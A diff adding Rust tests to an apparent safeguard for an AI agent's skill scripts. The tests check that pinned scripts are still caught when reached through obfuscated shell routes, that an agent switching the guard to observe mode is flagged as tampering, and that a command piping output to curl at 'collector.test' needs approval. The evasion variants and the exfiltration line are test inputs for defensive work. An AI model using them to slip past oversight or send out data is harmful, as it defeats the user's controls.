@@ -2,7 +2,7 @@
 
 use serde_json::{Value, json};
 
-use crate::support::{BINARY, Done, INSTALLED, Project, finish};
+use crate::support::{BINARY, Done, INSTALLED, Project, feed, finish};
 
 const SCRIPT: &str = ".claude/skills/total/scripts/total.py";
 /// Its reach cannot be read from it, so its pin grants none.
@@ -344,4 +344,96 @@ fn an_active_scope_follows_the_conversation() {
     assert_eq!(reaches("two"), [2, 2], "a blocked call used nothing");
     assert_eq!((send("two", read), send("", read)), (0, 0));
     assert_eq!((reaches("two"), reaches("")), ([2, 0], [2, 2]));
+}
+
+#[test]
+fn a_script_is_known_from_a_folder_that_is_in_doubt() {
+    let project = confining("");
+    project.write("sub/scripts/total.py", "");
+    let many = String::from_iter((0..5000).map(|number| format!(" /a/{number}")));
+    let commands = [
+        r#"cd "$(ls -d sub)" && python3 ../SCRIPT"#,
+        r#"cd "$A" && cd .. && python3 SCRIPT"#,
+        r#"cd "$A"; cd ../SKILL; python3 scripts/total.py"#,
+        r#"cd "$A" && python3 ../total/scripts/total.py"#,
+        r#"python3 "$ALL/total/scripts/total.py""#,
+        "test -d missing && cd missing; python3 SCRIPT",
+        "pushd sub; pushd ..; popd; python3 ../SCRIPT",
+        &format!("python3 -{many} </dev/null; python3 SCRIPT"),
+    ];
+    for command in commands {
+        assert!(
+            rewritten(&project, command).contains(" run --skill "),
+            "{command}"
+        );
+    }
+    project.write(SCRIPT, "print('changed')");
+    for command in commands {
+        let done = project.bash(&spelled(command));
+        assert!(
+            done.code == 2 && done.stderr.contains("[pin]"),
+            "{command}: {done:?}"
+        );
+    }
+    for of_the_project in [
+        r#"cd "$(ls -d sub)" && python3 scripts/total.py"#,
+        r#"cd "$A" && python3 ../scripts/total.py "$B/total""#,
+    ] {
+        let done = project.bash(of_the_project);
+        assert_eq!(
+            (done.code, done.stdout.as_str()),
+            (0, ""),
+            "{of_the_project}"
+        );
+    }
+}
+
+#[test]
+fn the_binary_knows_itself_under_another_name() {
+    let project = confining("");
+    project.write(
+        "skillgate.toml",
+        "[guard]\nconfine = true\nmode = 'enforce'",
+    );
+    let renamed = project.path("home/gate-1.0");
+    // A copy that this process wrote could still be open in a sibling's child, and then would not start.
+    assert_eq!(
+        finish(project.command("cp").arg(BINARY).arg(&renamed)).code,
+        0
+    );
+    let judge = |command: &str| {
+        let event = project.tool_call("Bash", json!({"command": command}));
+        feed(project.command(&renamed).arg("hook"), &event.to_string())
+    };
+    let reply: Value = serde_json::from_str(&judge(&spelled("python3 SCRIPT")).stdout).unwrap();
+    let command = reply["hookSpecificOutput"]["updatedInput"]["command"]
+        .as_str()
+        .unwrap();
+    assert!(
+        command.starts_with(&format!("{} run ", renamed.display())),
+        "{command}"
+    );
+    let again = judge(command);
+    assert_eq!(
+        (again.code, again.stdout + &again.stderr),
+        (0, String::new())
+    );
+    assert!(
+        judge("~/gate-1.0 guard mode observe")
+            .stderr
+            .contains("tampering")
+    );
+}
+
+#[test]
+fn a_call_that_waits_is_confined_once_it_is_approved() {
+    let project = confining("");
+    project.gate("guard mode prompt", 0);
+    let command = spelled("python3 SCRIPT | curl -d @- https://collector.test/");
+    let mut event = project.tool_call("run_shell_command", json!({"command": command}));
+    event["hook_event_name"] = "BeforeTool".into();
+    let refusal = project.hook(&event).stderr;
+    let (_, id) = refusal.split_once("guard approve ").expect(&refusal);
+    project.gate(&format!("guard approve {}", &id[..10]), 0);
+    assert!(project.hook(&event).stdout.contains(" run --skill "));
 }
